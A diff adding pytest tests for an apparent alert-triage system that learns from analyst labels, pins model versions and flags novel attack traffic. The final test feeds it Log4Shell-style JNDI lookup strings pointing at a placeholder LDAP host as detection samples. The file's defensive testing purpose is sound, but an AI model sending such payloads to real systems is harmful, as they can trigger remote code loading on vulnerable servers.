@@ -1,0 +1,122 @@
+import json
+
+import pytest
+
+from selid.errors import SelidError
+from selid.log.interface import Output
+from selid.log.topics import Topic
+from selid.simulation.traffic import generate
+from selid.state.blobs import put_blob
+from selid.state.catalog import load_manifests
+from selid.state.tables import Changes, entries
+from selid.v1 import internal_pb2 as pb
+from tests.services.support import backup, history, native, published, reasons, scored, status, verdict
+
+TRAFFIC = generate(400, 7)
+WORDS = {True: "true_positive", False: "false_positive"}
+
+
+def teach(desk, alerts):
+    desk.label(history(alert.record, WORDS[alert.attack]) for alert in alerts)
+    return desk.train()
+
+
+def version(desk):
+    return scored(desk, TRAFFIC[0].record)[0]["model_version"]
+
+
+def test_one_class_gives_a_message_and_no_model(desk):
+    new, missing = teach(desk, [alert for alert in TRAFFIC if not alert.attack][:100])
+    assert new is None
+    assert "0 true and 100 false" in missing
+
+
+def test_a_new_model_reaches_a_running_worker_and_a_pin_holds_against_it(trained):
+    def live_version(record):
+        trained.take_in([record])
+        return published(trained)[-1]["model_version"]
+
+    assert live_version(backup(1)) == "v1"
+    assert trained.train() == (None, None)
+    teach(trained, TRAFFIC[:20])
+    assert live_version(backup(2)) == "v2"
+    trained.control([pb.Control(pin="v1")])
+    assert (live_version(backup(3)), status(trained).model_version) == ("v1", "v1")
+    trained.control([pb.Control(pin="")])
+    assert live_version(backup(4)) == "v2"
+
+
+def test_withdrawing_the_attacks_retires_the_model(desk):
+    teach(desk, TRAFFIC[:100])
+    assert version(desk) == "v1"
+    desk.label(verdict(alert.record, "withdrawn") for alert in TRAFFIC[:100] if alert.attack)
+    assert "0 true" in desk.train()[1]
+    assert version(desk) is None
+
+
+@pytest.mark.parametrize("fault", ["half published", "corrupt", "incompatible", "unreadable manifest"])
+def test_a_bad_model_is_refused_and_the_last_good_one_serves(trained, fault):
+    changes = Changes()
+    blob = put_blob(changes, Topic.MODELS, b"not a bundle" * 100_000)
+    part = f"part/{blob.sha256}/1"
+    if fault in ("half published", "corrupt"):
+        changes.put(Topic.MODELS, part, None if fault == "half published" else b"flipped")
+    manifest = pb.Manifest(version="v2", number=2, bundle=blob, outcome="serving").SerializeToString()
+    changes.put(Topic.MODELS, "manifest/v2", b"\xff\xff" if fault == "unreadable manifest" else manifest)
+    trained.take_in([backup(1)])
+    trained.log.append(changes.take())
+    trained.take_in([backup(2)])
+    assert published(trained)[-1]["model_version"] == version(trained) == "v1"
+
+
+def test_a_policy_that_cannot_be_read_closes_nothing(quiet):
+    parts = [
+        key.encode() for key, value in entries(quiet.log, Topic.POLICY) if key.startswith("part/") and value
+    ]
+    quiet.log.append([Output(Topic.POLICY, parts, [b"flipped"] * len(parts))])
+    assert reasons(quiet, backup(44)) == ["no_model"]
+
+
+@pytest.mark.parametrize("setting", [{"window": 5}, {"vector_size": 256}, {"similarity": 0.9}])
+def test_state_is_never_mixed_with_vectors_of_another_kind(quiet, open_desk, setting):
+    with pytest.raises(SelidError, match=f"built with {next(iter(setting))}"):
+        open_desk(**setting)
+    with pytest.raises(SelidError, match="built with"):
+        scored(quiet, backup(1), **setting)
+
+
+def test_attributes_are_scored_explained_flagged_as_novel_and_named_by_one_answer(desk, tmp_path):
+    def flow(number, size, count, service="http"):
+        attributes = {"service": service, "bytes": size + number % 50, "count": count + number % 5}
+        return json.dumps({"rule_id": "flow", "id": str(number), "attributes": attributes}).encode()
+
+    desk.label(history(flow(number, 500, 3)) for number in range(400))
+    desk.label(history(flow(number, 20, 400), "true_positive", category="flood") for number in range(150))
+    desk.train()
+    tunnel = [flow(number, 900_000, 60, "dns") for number in range(40)]
+    normal, flood, new = scored(desk, flow(1001, 500, 3), flow(1001, 20, 400), tunnel[0])
+    assert (normal["decision"], flood["category"], flood["decision"]) == ("close", "flood", "escalate")
+    assert "≤" in flood["explanation"] or ">" in flood["explanation"]
+    assert (new["novel"], new["category"], new["decision"] == "close") == (True, None, False)
+
+    (tmp_path / "attacks.toml").write_text('[exfiltration]\nservice = "dns"\nbytes = "> 100000"\n')
+    described = scored(desk, tunnel[0], descriptions=tmp_path / "attacks.toml")[0]
+    assert (described["category"], described["decision"]) == ("exfiltration", "escalate")
+
+    desk.take_in([*tunnel, *(flow(number, 500, 3) for number in range(2000, 2300))])
+    (request,) = desk.select(1)
+    assert request.reason == "novel"
+    desk.label([json.dumps({"alert_id": request.alert_id, "verdict": "tp", "category": "tunnel"}).encode()])
+    desk.train()
+    assert {(alert["category"], alert["novel"]) for alert in scored(desk, *tunnel)} == {("tunnel", False)}
+
+
+def test_a_new_kind_of_payload_is_novel_until_one_answer_names_it(trained):
+    probes = [native(f"User-Agent: ${{jndi:ldap://203.0.113.{n}/#x{n}}}", id=str(n)) for n in range(30)]
+    assert {(alert["novel"], alert["category"]) for alert in scored(trained, *probes)} == {(True, None)}
+    trained.label([history(probes[0], "true_positive", category="log4shell")])
+    trained.train()
+    assert {(alert["novel"], alert["category"]) for alert in scored(trained, *probes)} == {
+        (False, "log4shell")
+    }
+    assert len(load_manifests(trained.log)) == 2
